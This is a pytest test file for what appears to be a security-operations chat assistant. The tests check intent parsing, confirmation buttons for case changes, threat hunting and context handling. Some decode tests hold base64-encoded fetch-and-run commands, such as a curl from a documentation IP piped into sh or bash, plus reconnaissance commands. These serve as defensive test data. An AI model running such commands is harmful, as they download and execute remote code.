import pytest
from hypothesis import given
from hypothesis import strategies as st

from dejahunt.handlers.core.grammar import VerbEffect
from dejahunt.handlers.core.messages import Request
from dejahunt.handlers.core.router import Router
from dejahunt.handlers.core.speech.changes import CHANGE_BUILDERS
from dejahunt.handlers.core.verbs import VERBS
from dejahunt.knowledge.admin import forget_record
from dejahunt.knowledge.cases import ChannelRef
from dejahunt.knowledge.common import no_progress
from tests.fuzzing import seeded

ALERT = "High: LSASS read by procdump\nHost: FIN-WS-0142\nUser: jdoe\nRemote address: 203.0.113.47"
STEPS = """# Wiper

## First moves

1. Isolate each affected host.
2. Take the backups offline.
3. Call the insurer.
"""
NOTHING_EARLIER = "I have nothing earlier here"


@pytest.fixture
def case(team):
    team.work("open Ransomware on FS-01", "add 198.51.100.23 host:FS-01 user:jdoe")
    return team


def timeline(team):
    return [case.timeline for case in team.knowledge.cases.history(ChannelRef(team.channel))]


@pytest.mark.parametrize(
    ("line", "verb", "shown"),
    [
        ("who owns this", "status", "U1"),
        ("anything for the shift handover?", "summary", "Ransomware on FS-01"),
        ("write me a kql for vssadmin", "hunt", "vssadmin"),
        ("need a defender query for rclone.exe", "hunt", "Defender"),
        ("has our team ever seen 192.0.2.99", "seen", "192.0.2[.]99"),
        ("what can you do", "help", "`hunt`"),
        ("what is T1486 again", "show", "Data Encrypted for Impact"),
        ("could I get the indicators as a spreadsheet", "export", ".csv"),
        ("what's this mean d2hvYW1pIC9hbGwgJiYgbmV0IHVzZXI=", "decode", "whoami /all"),
        ("hnut psexec", "hunt", "psexe"),
    ],
)
def test_a_request_that_only_reads_is_run(case, line, verb, shown):
    reply = case.ask(line)
    assert (reply.verb, reply.error) == (verb, None)
    assert shown in reply.text


@pytest.mark.parametrize(
    ("line", "command"),
    [
        ("new ioc: 203.0.113[.]9", "add 203.0.113.9"),
        ("move to containment", "stage containment"),
        ("hand over to @U3", "handoff @U3"),
        ("put @U5 in charge of this", "owner @U5"),
        ("remove 198.51.100.23, that is our proxy", "drop 198.51.100.23 that is our proxy"),
        ("jdoe is compromised", "mark user:jdoe compromised"),
        ("isolated ACC-WS-0007 at 2:05 pm", "note isolated ACC-WS-0007 at 2:05 pm at:14:05"),
        ("rename the case to Akira in finance", "rename to Akira in finance"),
        ("@U2 can you pull the VPN logs?", "task add pull the VPN logs @U2"),
        ("close it, it was only the quarterly pentest", "close benign it was only the quarterly pentest"),
        ("change the tlp from amber to red", "tlp red"),
        ("undo that", "undo"),
    ],
)
def test_a_change_is_only_offered_and_its_button_makes_it(case, line, command):
    before = timeline(case)
    reply = case.ask(line)
    assert (reply.verb, reply.text, reply.data) == ("propose", "Not recorded yet.", {"steps": []})
    assert reply.buttons[0]["text"] == command
    assert timeline(case) == before
    assert case.press(reply.buttons[0]).ok
    assert timeline(case) != before


def test_a_close_with_no_lesson_asks_for_one(case):
    request = Request("false positive, close it", "U1", ChannelRef(case.channel))
    (button,) = Router(case.knowledge).handle(request).buttons
    assert (button.text, button.form.title) == ("close fp", "Lesson")


@pytest.mark.parametrize(
    ("line", "verdicts"),
    [
        ("not a false positive, close it. the key had leaked", ["tp", "fp", "benign"]),
        ("nothing malicious here, close it out", ["benign", "tp", "fp"]),
        ("close this one, true positive, they used a legit admin tool", ["tp"]),
        ("FS-01 is reimaged and the password is reset, wrap this up as confirmed", ["tp", "fp", "benign"]),
    ],
)
def test_a_verdict_is_offered_alone_only_if_it_is_named_and_not_denied(case, line, verdicts):
    assert [button["text"].split()[:2] for button in case.ask(line).buttons] == [
        ["close", verdict] for verdict in verdicts
    ]


def test_a_close_that_names_a_case_says_which_one_it_would_close(case):
    own = case.ask("status").data["case"]
    reply = case.ask("please close CASE-0A0A0A as a true positive, the VPN had no MFA")
    assert reply.buttons[0]["label"] == f"Close {own} as true positive"


@pytest.mark.parametrize(
    ("line", "marks"),
    [
        ("ok revoked the sessions of jdoe", ["mark user:jdoe contained"]),
        ("WS-114 looks fine so far", []),
        ("backups are fine, the offline copy is intact. WS-114 is not isolated yet", []),
        ("the server is isolated now. her account is kim@example.com", ["mark host:FS-01 contained"]),
        ("no sign of compromise on WS-114", []),
        ("isolated FS-01 yesterday at 4pm", ['mark host:FS-01 contained at:"yesterday 16:00"']),
        ("isolated FS-01 on monday at 4pm", ["mark host:FS-01 contained"]),
    ],
)
def test_a_state_is_offered_only_for_the_asset_and_the_time_that_it_is_said_of(case, line, marks):
    assert [button["text"] for button in case.ask(line).buttons if button["text"].startswith("mark")] == marks


def test_a_report_with_no_case_offers_one_that_opens_in_the_channel(team):
    report = "a user in sales let a fake support caller install AnyDesk on SAL-LT-0031"
    button = team.ask(report).button("Open a case")
    assert team.press(button, thread="7", parent=report).ok
    assert team.ask("status").data["playbooks"][0] == "remote-access-scam.md"
    assert team.press(button, thread="7", parent=report).refusal == "case_open"


@pytest.mark.parametrize(
    ("line", "title"),
    [
        ("ransomware on FS-01, start a case", "ransomware on FS-01"),
        ("miner on WEB-02 - can we open a case?", "miner on WEB-02"),
        ("create a case for phishing, finance team", "phishing, finance team"),
    ],
)
def test_a_title_leaves_out_the_request_for_the_case(team, line, title):
    assert team.ask(line).buttons[0]["text"] == f"open {title}"


def test_a_complaint_about_the_playbook_lists_the_choices(case):
    for line in ("this isn't phishing, wrong playbook", "which playbook are we using?"):
        assert case.ask(line).button("Choose again")


def test_that_address_is_added_and_not_the_whole_alert(team):
    where = {"thread": "1", "parent": ALERT}
    assert "which hash" in team.ask("add that hash", **where).error["message"]
    team.ask("decode echo Y3VybCAtcyBodHRwOi8vMTkyLjAuMi40NC9rLnNoIHwgc2g= | base64 -d | sh", **where)
    added = team.ask("add that ip to the case", **where).text
    assert "192.0.2[.]44" in added
    assert "203.0.113" not in added


def test_a_hunt_for_that_key_finds_it_in_the_notes_or_asks(case):
    line = "pull everything that key did in cloudtrail in the last 48 hours"
    assert "which key" in case.ask(line).error["message"]
    case.work("note the key AKIAIOSFODNN7EXAMPLE was in a public repo", "should we pay?")
    assert "ago(2d)" in case.ask(line).data["queries"][0]["query"]
    corrected = case.ask("no, I want all API calls made by AKIAIOSFODNN7EXAMPLE").data["queries"][0]["query"]
    assert "AKIAIOSFODNN7EXAMPLE" in corrected
    assert "not(" not in corrected


def test_who_clicked_searches_the_log_of_clicks(case):
    case.work("add login.example.net")
    assert "UrlClickEvents" in case.ask("who else clicked that link?").text


def test_reported_work_is_matched_to_the_open_steps(install):
    team = install()
    team.add_playbook("wiper.md", STEPS)
    team.work("open Wiper on FS-01", "stage containment", "playbook wiper.md", "guide")
    labels = {
        "we disconnected the backups": "Step 2 done: Take the backups offline.",
        "the first two are done": "Step 1, 2 done: Isolate each… Take the backups…",
        "isolated 3 hosts": "Step 1 done: Isolate each affected host.",
        "blocked 192.0.2.9 at the firewall": "Note it",
    }
    assert {line: team.ask(line).buttons[0]["label"] for line in labels} == labels
    assert "Call the insurer" in team.press(team.ask("step 3 is done").buttons[0]).text


@pytest.mark.parametrize(
    "line",
    [
        "we have not isolated FS-01",
        "if we isolate FS-01, payroll stops",
        "FS-01 isn't contained",
        "should we close this as a false positive?",
        "don't move to recovery",
        "known issue with the VPN",
        "mark said he saw it",
        "watch out for DC02",
        "task manager was opened by the attacker",
        "triage is finished for the laptops",
    ],
)
def test_a_denial_a_supposition_or_a_sentence_that_begins_with_a_verb_asks_for_nothing(case, line):
    before = timeline(case)
    reply = case.ask(line)
    assert reply.verb in ("guide", "propose")
    assert reply.verb == "guide" or reply.buttons[0]["text"].startswith("note ")
    assert timeline(case) == before


def test_a_finding_gets_guidance_and_a_button_that_records_it(case):
    reply = case.ask("they dumped lsass on DC01")
    assert (reply.verb, reply.buttons[0]["text"]) == ("guide", "note they dumped lsass on DC01")
    assert reply.data["steps"]
    assert not [button for button in case.ask("do we reset krbtgt?").buttons if "note" in button["text"]]


@pytest.mark.parametrize(
    ("line", "command"),
    [
        ("yanked FS-01 off the network", "mark host:FS-01 contained"),
        ("we cut the server off", "mark host:FS-01 contained"),
        ("revoked his sessions", "mark user:jdoe contained"),
    ],
)
def test_containment_in_other_words_offers_the_mark(case, line, command):
    assert command in [button["text"] for button in case.ask(line).buttons]


def test_work_done_out_of_order_ticks_its_own_step_and_not_one_on_show(team):
    team.work("open XMRig miner on a Linux server", "guide")
    button = team.ask("blocked the mining pool at the firewall").buttons[0]
    assert button["label"].startswith("Done: Block the mining pool")
    assert "finished: Block the mining pool" in team.press(button).text


def test_a_task_is_given_away_and_finished_in_plain_words(case):
    case.work("task add Call the insurer")
    assert case.ask("assign A to @U7").buttons[0]["text"] == "task A @U7"
    assert case.ask("i'll take task a").buttons[0]["text"] == "task A me"
    assert "done task A" in [button["text"] for button in case.ask("called the insurer").buttons]


@pytest.mark.parametrize(
    "line",
    [
        "can she log on again",
        "any chance they copied the payroll files",
        "can i follow the link to see where it goes?",
        "which team owns that build pipeline?",
    ],
)
def test_a_question_is_neither_noted_nor_taken_for_a_verb(case, line):
    reply = case.ask(line)
    assert reply.verb == "guide"
    assert not [button for button in reply.buttons if button["text"].startswith("note")]


def test_in_a_case_it_is_the_last_value_the_last_hunt_or_the_cases_indicators(case):
    def hunted(line):
        reply = case.ask(line)
        assert (reply.verb, reply.error) == ("hunt", None)
        return " ".join(query["query"] for query in reply.data["queries"])

    case.work("should we pay?")
    assert "198.51.100.23" in hunted("is it on any other boxes")
    case.work("FS-01 is beaconing to 192.0.2.44")
    queries = hunted("is it on any other boxes")
    assert ("192.0.2.44" in queries, "FS-01" in queries) == (True, False)
    case.work("they dumped lsass on DC01")
    assert "192.0.2.44" in hunted("same for defender")


def test_a_hunt_takes_a_decoded_link_or_the_cases_user(case):
    case.ask("decode echo Y3VybCAtcyBodHRwOi8vMjAzLjAuMTEzLjkveC5zaCB8IGJhc2g= | base64 -d")
    assert "203.0.113.9" in case.ask("do any other servers hit that url").data["queries"][0]["query"]
    assert "203.0.113.9" in case.ask("is any other box talking to it").data["queries"][0]["query"]
    assert (
        "jdoe" in case.ask("show me sign ins for her account in the last 3 days").data["queries"][0]["query"]
    )


def test_a_typed_hunt_for_that_address_leaves_the_alerts_other_values_out(team):
    query = team.ask("hunt for that ip", thread="1.1", parent=ALERT).data["queries"][0]["query"]
    assert "203.0.113.47" in query
    assert "procdump" not in query


def test_a_task_leaves_out_the_words_that_only_hand_it_over(case):
    reply = case.ask("someone needs to call the insurer, @U2 can you take that")
    assert reply.buttons[0]["text"] == "task add call the insurer @U2"


def test_a_note_of_the_teams_own_work_offers_no_attack_stage(team):
    team.work("open Odd sign-in", "stage initial-access")
    own_work = team.ask("note revoked her sessions and reset the pw")
    assert [button["label"] for button in own_work.buttons] == ["Undo"]
    assert team.ask("note they dumped lsass with mimikatz").button("Move to Credential access")


def test_run_it_offers_to_run_the_last_hunt(case):
    case.work("hunt rclone.exe on:defender last:3d", "should we pay?")
    reply = case.ask("ok, run that")
    assert (reply.verb, reply.text) == ("propose", "Not run yet.")
    assert sorted(reply.buttons[0]["text"].split()) == [
        "hunt",
        "last:3d",
        "on:defender",
        "rclone.exe",
        "run:yes",
    ]


def test_thanks_gets_a_few_words(case):
    reply = case.ask("great, thank you")
    assert len(reply.text) < 40
    assert reply.buttons == []


def test_an_alert_is_triaged_under_a_bare_mention_a_question_or_as_a_paste(team):
    replies = [team.ask("", parent=ALERT), team.ask("is this bad?", parent=ALERT), team.ask(ALERT)]
    assert [reply.verb for reply in replies] == ["triage"] * 3
    assert team.ask("", parent="how do we contain ransomware?").verb == "guide"


def test_that_is_the_last_thing_discussed_in_the_thread(team):
    assert NOTHING_EARLIER in team.ask("hunt for that").text
    team.work("have we seen 203.0.113.77 before?", "what do we do first?")
    assert "203.0.113.77" in team.ask("write a query for that").data["queries"][0]["query"]
    assert team.ask("the same for Carbon Black").data["queries"][0]["platform"] == "cbc"
    (query, *_) = team.ask("same for 192.0.2.8").data["queries"]
    assert (query["platform"], "192.0.2.8" in query["query"]) == ("cbc", True)
    assert team.ask("add that").buttons[0]["text"] == "add 192.0.2.8"
    assert NOTHING_EARLIER in team.ask("hunt for that", thread="another").text


@pytest.mark.parametrize(
    ("first", "second"),
    [
        ({"ephemeral": True}, {}),
        ({"ephemeral": True}, {"ephemeral": True, "user": "U2"}),
        ({}, {"audience": "external"}),
        ({}, {"channel": "elsewhere-in-speech"}),
    ],
)
def test_a_topic_is_kept_from_those_who_could_not_read_it(team, first, second):
    team.work("seen 203.0.113.78", **first)
    assert NOTHING_EARLIER in team.ask("hunt for that", **second).text
    assert "203.0.113.78" in team.ask("hunt for that", **first).text


def test_forget_erases_the_topics(install):
    team = install()
    case = team.work("open Beacon", "add 203.0.113.79", "close fp A test of ours").data["case"]
    assert "203.0.113.79" in team.ask("hunt for that").text
    forget_record(team.knowledge, case, no_progress)
    assert NOTHING_EARLIER in team.ask("hunt for that").text


def test_in_a_drill_an_answer_and_a_hint_are_offered_with_no_steps(team):
    team.work("seen 203.0.113.80", "drill start ransomware-drill")
    answer, hint = team.ask("the answer is APP-07"), team.ask("can we get a hint")
    assert [reply.buttons[0]["text"] for reply in (answer, hint)] == ["answer APP-07", "hint"]
    assert answer.sources == hint.sources == []
    assert "EXERCISE" in answer.text
    assert "203.0.113.80" not in team.ask("hunt for that").text
    assert team.press(hint.buttons[0]).verb == "hint"
    team.work("drill end")


def test_it_works_without_embeddings(install):
    team = install(DEJAHUNT_EMBEDDINGS="none")
    team.work("open Ransomware on FS-01")
    assert team.ask("what do we know so far").verb == "summary"
    assert team.ask("move to containment").buttons[0]["text"] == "stage containment"
    assert team.ask("do we need to reset krbtgt?").verb == "guide"


def test_every_intent_that_changes_something_is_proposed(team):
    intents = {intent for _, intent in team.knowledge.intents.phrasings.examples()}
    changing = {name for name in intents & VERBS.keys() if VERBS[name].effect is not VerbEffect.READS}
    assert changing - CHANGE_BUILDERS.keys() == {"drill"}  # which, alone, lists the drills


def test_no_jumble_of_phrasings_fails_or_changes_the_case(case):
    phrasings = st.sampled_from([text for text, _ in case.knowledge.intents.phrasings.examples()])
    usual = ["FS-01", "192.0.2.7", "@U2", "14:05", "99:99", "T1486", "", "`", "\n", "?", "at:x", "“"]
    values = st.sampled_from(usual) | st.text(max_size=4)
    before = timeline(case)

    @seeded(80)
    @given(st.lists(phrasings, min_size=1, max_size=2), st.data())
    def check(chosen, data):
        words = [data.draw(values) if word.startswith("$") else word for word in " ".join(chosen).split()]
        case.ask(" ".join(["so", *words]))  # which asserts that there was no internal error
        assert timeline(case) == before

    check()
